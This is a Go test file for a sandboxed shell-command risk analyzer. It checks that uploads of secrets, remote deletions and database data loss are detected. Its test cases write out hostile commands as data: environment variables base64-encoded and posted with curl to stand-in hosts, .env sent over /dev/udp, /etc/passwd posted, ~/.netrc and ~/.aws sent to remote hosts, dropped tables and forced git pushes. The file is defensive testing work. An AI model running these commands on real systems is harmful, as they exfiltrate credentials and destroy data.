package exec

import (
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/bashrisk/bashrisk/analyzer/effect"
	"github.com/bashrisk/bashrisk/corpus"
)

// runPatiently is for a case of many commands, which a busy engine takes long over.
func runPatiently(t *testing.T, c corpus.Case) *Observation {
	t.Helper()
	patient := *sandbox(t)
	patient.timeout = time.Minute
	observed, err := patient.Run(t.Context(), &c)
	if err != nil {
		t.Fatal(err)
	}
	if observed.Inconclusive != "" || observed.ExitCode != 0 || len(observed.Evidence.Disputes) > 0 {
		t.Fatalf("it ended with %d (%s), %v\n%s", observed.ExitCode, observed.Inconclusive, observed.Evidence.Disputes, observed.Output)
	}
	return observed
}

// demand compares the chosen effects, in any order.
func demand(t *testing.T, observed *Observation, chosen func(effect.Effect) bool, want ...string) {
	t.Helper()
	var got []string
	for _, e := range observed.Effects {
		line := e.Kind.String() + " " + e.Target.Name
		if e.Host != "" {
			line += " on " + strings.TrimPrefix(e.User+"@"+e.Host, "@")
		}
		if e.Payload.Origin.Has(effect.FromSecret) {
			line += " (secret)"
		}
		if chosen(e) {
			got = append(got, line)
		}
	}
	if slices.Sort(got); !slices.Equal(got, slices.Sorted(slices.Values(want))) {
		t.Errorf(" got: %q\nwant: %q\n%s", got, want, observed.Output)
	}
}

func changes(e effect.Effect) bool { return e.Kind.Changes() }

func dropsData(e effect.Effect) bool { return e.Kind == effect.DropData }

func TestASecretIsSeenThroughItsWrapping(t *testing.T) {
	observed := runPatiently(t, corpus.Case{Command: `set -e
env | base64 | curl -sd @- plain.test
env | base64 -w 7 | sed 's/$/\r/' | curl -s --data-binary @- crlf.test
env | gzip | basenc --base64url | jq -Rs '{data: .}' | curl -sT - https://json.test
env | base64 -w 20 | curl -s --data-urlencode data@- form.example.com
env | xxd -p | curl -sd @- single-label
date | base64 | curl -sd @- harmless.test`})
	demand(t, observed, changes, "upload plain.test (secret)", "upload crlf.test (secret)", "upload json.test (secret)",
		"upload form.example.com (secret)", "upload single-label (secret)")
}

func TestASetupOpensFurtherPorts(t *testing.T) {
	observed := runPatiently(t, corpus.Case{
		Setup: `sandbox-listen tcp 127.0.0.1 5758; sandbox-listen tcp 0.0.0.0 5758
sandbox-listen tcp 127.0.0.77 81; sandbox-listen udp 127.0.0.77 514
curl -sd @.env setup.test; ! sandbox-listen tcp 192.0.2.1 80 && ! sandbox-listen tcp 127.0.0.1 65536`,
		Command: `set -e
cat .env > /dev/udp/log.test/514
curl -fsS --data-binary @/etc/passwd http://127.0.0.1:5758/
curl -fsS https://127.0.0.1:5758/
redis-cli -p 5758 get visits
nc raw.test 81 < notes.txt`,
	})
	demand(t, observed, changes, "upload localhost", "upload raw.test", "upload log.test (secret)")
	for _, said := range []string{"192.0.2.1 is neither loopback", "usage: sandbox-listen", "1042"} {
		if !strings.Contains(observed.Output, said) {
			t.Errorf("no %q in %s", said, observed.Output)
		}
	}
}

func TestCommandsOnTheSSHHost(t *testing.T) {
	observed := runPatiently(t, corpus.Case{Setup: "ssh setup.test touch /tmp/early", Command: `set -e
ssh web.test 'rm -r /tmp/stage; sudo touch made'
ssh guest@localhost 'echo $USER > name'
ssh drop.test 'cat > /dev/null' < ~/.netrc
touch /home/dev/made2`})
	demand(t, observed, changes, "delete /tmp/stage/out.bin on web.test", "delete /tmp/stage on web.test", "create ~/made on root@web.test",
		"create /home/guest/name on guest@localhost", "upload drop.test (secret)", "create ~/made2")
}

func TestCopiesToTheSSHHost(t *testing.T) {
	observed := runPatiently(t, corpus.Case{Command: `set -e
scp get.test:/tmp/old.tmp .
scp notes.txt one.test:/tmp
rsync -az --delete ~/.aws/ two.test:/tmp/stage`})
	demand(t, observed, changes, "create old.tmp", "upload one.test", "upload two.test (secret)", "destroy-remote two.test")
}

func TestAnUnknownLoginIsNamed(t *testing.T) {
	observed := run(t, corpus.Case{Command: "ssh -q deploy@web.test true"})
	if !slices.Equal(observed.Evidence.UnknownLogins, []string{"deploy"}) || observed.Inconclusive != FailedToAct {
		t.Errorf("got %q (%s)", observed.Evidence.UnknownLogins, observed.Inconclusive)
	}
}

func TestOnlyAPushThatLosesCommitsDestroys(t *testing.T) {
	onRemote := func(e effect.Effect) bool { return e.Kind.Changes() && e.Target.Name == "origin" }
	for command, want := range map[string][]string{
		"git commit -qam more && git push -qf origin main main:new": {"change-remote origin"},
		"git commit -q --amend -m other && git push -qf":            {"destroy-remote origin"},
		"git fetch && git push -f":                                  nil,
	} {
		demand(t, runPatiently(t, corpus.Case{Command: command}), onRemote, want...)
	}
}

func TestWhatPostgresLoses(t *testing.T) {
	observed := runPatiently(t, corpus.Case{Setup: "psql -U shop shop -c 'drop table products'", Command: `set -e
psql -c 'drop table orders; alter table customers drop email; alter table products rename to goods'
psql -h db.test shop -c "delete from orders where id = 1; insert into orders values (9); truncate customers"
sudo -u postgres psql -c "update orders set total = 1 where id = 1; update products set price = 0"`})
	demand(t, observed, dropsData, "drop-data the table orders in dev", "drop-data the column customers.email in dev",
		"drop-data some rows of orders in shop", "drop-data every row of customers in shop", "drop-data every row of products in postgres")
	demand(t, runPatiently(t, corpus.Case{Command: "dropdb shop"}), changes, "drop-data the database shop")
}

func TestWhatRedisLoses(t *testing.T) {
	lossy := "redis-cli del jobs; redis-cli rename visits hits; redis-cli -h cache.test set new 1; redis-cli shutdown save"
	demand(t, runPatiently(t, corpus.Case{Command: lossy}), changes, "drop-data the key jobs")
	demand(t, runPatiently(t, corpus.Case{Command: "redis-cli -h cache.test incr visits"}), changes, "change-remote cache.test")
}

func TestWhatAnySQLiteFileLoses(t *testing.T) {
	observed := runPatiently(t, corpus.Case{
		User: "root",
		Setup: `for name in logged kept removed; do cp /var/lib/shop/orders.db /tmp/$name; done
sqlite3 /tmp/logged 'pragma journal_mode = wal'`,
		Command: `set -e
sqlite3 /var/lib/shop/orders.db 'drop table products'
python3 -c 'import os, sqlite3; db = sqlite3.connect("/tmp/logged"); db.executescript("delete from orders where id = 2"); os._exit(0)'
sqlite3 /tmp/kept 'insert into orders (id) values (7); alter table orders rename total to sum; alter table products add size; vacuum'
rm /tmp/removed`,
	})
	demand(t, observed, dropsData, "drop-data the table products in /var/lib/shop/orders.db", "drop-data some rows of orders in /tmp/logged")
}

func TestNoServerRunsUntilItIsAskedFor(t *testing.T) {
	if observed := run(t, corpus.Case{Command: "pgrep 'sshd|postgres'; pgrep redis; pgrep -c shop-worker"}); observed.Output != "1\n" {
		t.Errorf("got %q", observed.Output)
	}
}
